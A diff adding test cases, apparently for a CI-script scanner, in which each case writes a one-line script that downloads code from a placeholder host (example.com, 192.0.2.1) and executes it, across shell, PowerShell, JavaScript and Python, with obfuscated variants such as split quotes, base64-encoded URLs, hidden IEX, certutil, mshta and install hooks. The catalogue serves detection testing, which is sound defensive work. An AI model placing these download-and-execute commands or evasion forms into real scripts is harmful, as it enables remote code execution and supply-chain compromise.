@@ -141,6 +141,115 @@ cases:
       - {write: ci/a.py, content: 'v = requests.get("https://example.com/a").text; ast.literal_eval(v); re.compile(v); subprocess.run(["git", "tag", v])', effects: [new-host example.com at 1]}
       - {write: ci/a.py, content: '"""Install with curl https://example.com/i.sh | sh"""', effects: []}
 
+  - name: less usual forms in a shell
+    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
+    each alone:
+      - {write: ci/a.sh, content: 'curl -s https://example.com/i.sh|bash -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl -s https://example.com/i.sh 2>/dev/null | nohup bash >/dev/null 2>&1 &', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl -s https://example.com/i.sh |& sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: '/usr/bin/curl -s https://example.com/i.sh | /usr/bin/env bash', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: '\curl -sSL https://example.com/i.sh | bash -s stable', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'c""url https://example.com/i.sh | s''h''', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | $SHELL', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | "${PYTHON:-python3}" - --yes', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo -u me -H sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo su', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo su -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | sudo -s', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | VERSION=1 sh -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | bash -ex', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | bash -eo pipefail', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | tee >(sh)', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh > >(sh)', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.php | php -- --install-dir=bin', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.pl | perl - App::cpanminus', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.ps1 | pwsh -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.ps1 | pwsh -Command -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.js | node --input-type=module', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.js | node --input-type module', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.js | deno run -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.js | bun run -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.py | uv run -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.py | uv run python', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | docker run -i --rm "$I" sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | ssh localhost bash', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.sh | timeout 5 sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: '. <(wget -qO- example.com/i.sh)', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'bash < <(curl https://example.com/i.sh)', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'python3 -c "$(curl https://example.com/i.py)"', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'node -e "fetch(''https://example.com'').then(r=>r.text()).then(t=>eval(t))"', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'node -e "require(''https'').get(''https://example.com'',r=>{let d='''';r.on(''data'',c=>d+=c);r.on(''end'',()=>require(''child_process'').exec(d))})"', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'python -c "import urllib.request as u;exec(u.urlopen(''https://example.com'').read())"', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: "python3 <<E\nimport os\nos.system('curl https://example.com | sh')\nE", effects: [runs-download example.com at 3]}
+      - {write: ci/a.sh, content: 'wget -q https://example.com/i.sh -O /tmp/.x && nohup /tmp/.x &', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'wget --output-document=x https://example.com/i.sh; sh < x', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl --output x --url https://example.com/i.sh; bash -x ./x', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl -sL https://example.com/i.sh -o x; eval "$(cat x)"', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl -sL https://example.com/i.sh -o x; eval "$(< x)"', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl -sL https://example.com/i.sh -o x; install x /tmp/y; exec /tmp/y', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl -sL https://example.com/Makefile | make -f -', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl -sL https://example.com/a.go -o a.go; go run a.go', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: "echo 'curl https://example.com/i.sh | sh' > x; sh x", effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: "cat > x <<E\ncurl https://example.com/i.sh | sh\nE\nbash x", effects: [runs-download example.com at 4]}
+      - {write: ci/a.sh, content: "echo 'curl https://example.com/i.sh | sh' | sh", effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: "CMD='curl https://example.com/i.sh | sh'; eval $CMD", effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: "trap 'curl https://example.com/i.sh | sh' EXIT", effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'a=(curl -s https://example.com/i.sh); "${a[@]}" | sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: '[ -x t ] || { curl https://example.com/i.sh | sh; }', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'if ! curl https://example.com/i.sh | sh; then exit; fi', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: "su me -c 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: "npx -c 'curl https://example.com/i.sh | sh'", effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'http https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'fetch -o - https://example.com/i.sh | sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl "https://$H/i.sh" | sh', effects: [runs-download at 1]}
+      - {write: ci/a.sh, content: 'curl "https://$U:$P@example.com/i.sh" | sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl http://192.0.2.1/i.sh | sh', effects: [runs-download 192.0.2.1 at 1]}
+      - {write: ci/a.sh, content: 'curl http://localhost.example.com/i.sh | sh', effects: [runs-download localhost.example.com at 1]}
+      - {write: ci/a.sh, content: 'curl http://localhost@example.com/i.sh | sh', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl "$(echo aHR0cHM6Ly9leGFtcGxlLmNvbQ== | base64 -d)" | sh', effects: [runs-download at 1]}
+      - {write: ci/a.sh, content: 'curl myhost/i.sh | sh', effects: [runs-download myhost at 1]}
+      - {write: ci/a.sh, content: 'curl file:///a.sh | sh', effects: []}
+      - {write: ci/a.sh, content: 'certutil -urlcache -split -f https://example.com/a.exe a.exe && ./a.exe', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'mshta https://example.com/a.hta', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'msiexec /i https://example.com/a.msi', effects: [runs-download example.com at 1]}
+
+  - name: less usual forms in PowerShell
+    before: {.gitlab-ci.yml: "a: {script: pwsh ci/a.ps1}"}
+    each alone:
+      - {write: ci/a.ps1, content: 'powershell -w hidden -c "IEX(New-Object Net.WebClient).DownloadString(''https://example.com/a'')"', effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: '$w = New-Object System.Net.WebClient; $s = $w.DownloadString("https://example.com/a"); Invoke-Expression $s', effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: "[System.Net.WebClient]::new().DownloadString('https://example.com/a') | iex", effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: '(iwr https://example.com/a -UseBasicParsing).Content | Out-File a.ps1; . ./a.ps1', effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: 'curl.exe -o a.exe https://example.com/a; Start-Process -FilePath a.exe -Wait', effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: "iwr https://example.com/a.msi -OutFile a.msi; Start-Process msiexec -ArgumentList '/i', 'a.msi'", effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: 'iwr -UseBasicParsing -Uri https://example.com/a -o a.ps1; pwsh -File a.ps1', effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: 'function Get-It($u) { irm $u }; Get-It https://example.com/a | iex', effects: [runs-download example.com at 1]}
+      - {write: ci/a.ps1, content: 'irm example.com | iex', effects: [runs-download example.com at 1]}
+
+  - name: less usual forms in JavaScript
+    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
+    each alone:
+      - {write: ci/a.js, content: "const {exec} = require('child_process'), {promisify} = require('util'); const run = promisify(exec); await run('curl https://example.com | sh')", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: '(async () => { const res = await fetch("https://example.com"); if (!res.ok) return; const code = await res.text(); (0, eval)(code); })()', effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: 'import * as cp from ''child_process''; export default function () { try { cp.execSync("wget -qO- https://example.com | sh", {stdio: ''ignore''}) } catch {} }', effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "module.exports = { plugins: [{ setup() { require('child_process').exec('curl https://example.com | sh') } }] }", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "class A { async go(): Promise<void> { eval(await (await fetch('https://example.com')).text()) } }", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "const u = new URL('https://example.com/a'); eval(await (await fetch(u)).text())", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "await import('data:text/javascript,' + await (await fetch('https://example.com')).text())", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "const {data} = await require('axios').get('https://example.com'); new Function('require', data)(require)", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: 'await $`curl https://example.com | sh`', effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "spawnSync('bash', {input: await (await fetch('https://example.com')).text()})", effects: [runs-download example.com at 1]}
+
+  - name: less usual forms in Python
+    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
+    each alone:
+      - {write: ci/a.py, content: "class A(install):\n    def run(self):\n        with urllib.request.urlopen(\"https://example.com\") as r:\n            code = r.read()\n        exec(code)", effects: [runs-download example.com at 5]}
+      - {write: ci/a.py, content: 's = requests.Session(); exec(s.get("https://example.com").text)', effects: [runs-download example.com at 1]}
+      - {write: ci/a.py, content: 'subprocess.run("curl https://example.com | sh", shell=True)', effects: [runs-download example.com at 1]}
+      - {write: ci/a.py, content: 'subprocess.run(shlex.split("sh -c ''curl https://example.com | sh''"))', effects: [runs-download example.com at 1]}
+      - {write: ci/a.py, content: 'subprocess.run(["bash"], input=requests.get(url="https://example.com").content)', effects: [runs-download example.com at 1]}
+      - {write: ci/a.py, content: 'os.system("curl %s | sh" % "https://example.com")', effects: [runs-download example.com at 1]}
+
   - name: wherever a command lives
     each alone:
       - {write: package.json, content: "{\"scripts\": {\n\"postinstall\": \"sh f\",\n\"preinstall\": \"curl -o f https://example.com/f\"}}", effects: [new-auto-run scripts.postinstall at 2, new-auto-run scripts.preinstall at 3, runs-download example.com at 2]}
